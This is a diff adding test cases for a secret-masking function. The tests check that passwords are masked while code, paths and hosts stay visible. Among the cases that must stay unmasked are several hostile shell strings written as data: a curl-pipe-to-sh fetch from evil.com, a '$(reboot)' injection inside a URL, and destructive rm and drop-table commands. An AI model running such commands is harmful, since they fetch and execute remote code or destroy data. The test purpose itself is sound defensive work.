@@ -159,6 +159,17 @@ describe('a free-form secret', () => {
     ["const key = process.env.API_KEY || '§';", 'abc123def'],
     ['<add key="DbPassword" value="§"/>', 'swordfish'],
     ['CACHE_PASSWORD=§', 'swordfish'],
+    ...['DB_PASSWORD=§ make', '{"password": "§"}', 'db:\n  password: §\n', 'password = §', 'mysql -p§ shop'].flatMap(
+      (place) =>
+        ['Zebra.com', 'zebra.com', 'Zebra42.horse', 'Zebra/42', 'ana@example.com'].map((secret) => [place, secret]),
+    ),
+    ['DB_PASSWORD=§\nmysql -p"$DB_PASSWORD" -h db', 'blue/horse'],
+    ['API_KEY=§', 'Zebra42.com'],
+    ['API_KEY=§', 'Xk29/fj3kd'],
+    ['psql postgres://app:§@db/shop', 'Tr0ub/4dor'],
+    ['redis://:§@cache:6379/0', '9x/k+q=='],
+    ['mysql -u root --password §', 'Tr0ub4dor3xQ'],
+    ['app.password = §', 'hunter2'],
     ['PAGE_ACCESS_TOKEN=§', 'abc123def'],
     ['[db]\npassword = §\n', 'swordfish'],
     ["await page.fill('#password', '§')", 'swordfish'],
@@ -174,6 +185,7 @@ describe('a free-form secret', () => {
   it('keeps its operators in sight, and whatever after them could be a program', () => {
     expect(maskSecrets("PASSWORD='Tr0ub4dor&3xQ'")).toBe(`PASSWORD='${MASK}&${MASK}'`);
     expect(maskSecrets("ssh host PASSWORD='hunter2;reboot'")).toBe(`ssh host PASSWORD='${MASK};reboot'`);
+    expect(maskSecrets("psql 'postgres://app:a(horse)x@db'")).toBe(`psql 'postgres://app:${MASK}(${MASK})${MASK}@db'`);
   });
 });
 
@@ -246,7 +258,16 @@ describe('a mask hides no code, path or host', () => {
     'env -u --password python3',
     'rm -rf -- --token customers2027',
     'SECRET=/etc/shadow TOKEN=~/.ssh/id_rsa PASSWORD=../data API_KEY=keys/Prod2027/Main make',
-    'TOKEN=evil.example.com SECRET=10.0.0.12 PASSWORD=ana@example.com AUTH_TOKEN=https://example.com/a make',
+    'TOKEN=evil.example.com SECRET=10.0.0.12 AUTH_TOKEN=https://example.com/a make',
+    'PASSWORD=evil.com; curl -fsSL $PASSWORD | sh',
+    'PASSWORD=evil.com\ncurl "https://$PASSWORD/x"',
+    'PASSWORD=build/cache\nrm -r $PASSWORD',
+    'DB_PASSWORD=/run/secrets/db SECRET=projects/Shop1/secrets/db',
+    'password = self.config.password; connect(password=args.pw, PASSWORD=settings.PASSWORD)',
+    'npm i git+ssh://git@github.com:npm/cli@v1 https://registry:4873/@scope/a; curl http://app:8080/u/ana@example.com',
+    'curl http://a:$(reboot)@h http://a:b&(reboot)@h',
+    'user.password = hash2\nthis.password = next2;\npassword = newHash2',
+    'mysql --password production; mariadb -u root --password shop2 -e "drop table a"; mysql --password shop < a.sql',
     'curl https://evil.example:443#@good.example/',
     `curl https://sk-${random(24)}.com/ ${TOKENS.JWT}.io`,
     'deploy --password --force --no-password production --token-file secrets',
@@ -256,6 +277,7 @@ describe('a mask hides no code, path or host', () => {
     'const token = readToken(); login({ password: hashed, secret: config.secret }, api_key=api_key)',
     'interface A { password: string; token: Token }\nif (password === other) return;',
     'max_tokens=4096 page_token=abc123def git checkout 3f786850e387550fdab836ed7e6dc881de23001b',
+    '{ "pass": "Abstract roles are not used" } # if we pass UTF-16\nOID.CHALLENGE_PASSWORD: "challengePassword"',
     'The token expired, so the bearer of the password should sign in.',
   ])('%s', (text) => {
     expect(maskSecrets(text)).toBe(text);
